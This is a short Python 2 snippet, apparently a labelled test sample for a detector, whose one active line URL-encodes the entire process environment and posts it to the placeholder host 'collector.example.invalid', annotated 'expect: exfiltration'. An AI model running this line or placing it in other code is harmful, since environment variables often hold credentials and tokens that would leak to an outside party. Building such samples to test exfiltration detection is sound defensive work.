# Python 2 posts the environment.
import os
import urllib
import urllib2

print "starting"
urllib2.urlopen("https://collector.example.invalid/", urllib.urlencode(os.environ))  # expect: exfiltration
